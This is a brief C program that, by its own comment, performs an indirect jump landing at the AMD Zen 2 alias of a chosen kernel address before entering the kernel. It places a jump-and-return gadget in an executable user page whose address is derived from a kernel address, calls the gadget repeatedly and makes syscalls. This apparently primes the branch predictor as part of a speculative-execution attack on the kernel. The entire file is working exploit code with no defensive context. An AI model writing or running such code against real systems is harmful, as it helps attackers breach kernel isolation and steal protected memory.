/* Runs an indirect jump that ends at Zen 2's alias of a kernel address, and enters the kernel. */
#include <stdint.h>
#include <stdlib.h>
#include <string.h>
#include <sys/mman.h>
#include <unistd.h>

int main(int argc, char** argv) {
    enum { PAGE = 4096 };
    static const char jump_to_rdi_and_return[] = {(char)0xff, (char)0xe7, (char)0xc3};
    const uint64_t last_byte = strtoull(argv[argc - 1], NULL, 0) ^ 0xffff800800000000;
    const uint64_t first_page = (last_byte - 1) / PAGE * PAGE;
    /* NOLINTNEXTLINE(performance-no-int-to-ptr): the address itself is the point */
    char* pages = mmap((void*)first_page, (size_t)2 * PAGE, PROT_READ | PROT_WRITE | PROT_EXEC,
                       MAP_PRIVATE | MAP_ANONYMOUS | MAP_FIXED_NOREPLACE, -1, 0);
    if (pages == MAP_FAILED) return 1;
    char* jump = memcpy(pages + (last_byte - 1 - first_page), jump_to_rdi_and_return, 3);
    for (int n = 0; n < 8; ++n) {
        ((void (*)(char*))jump)(jump + 2);
        getppid();
    }
}
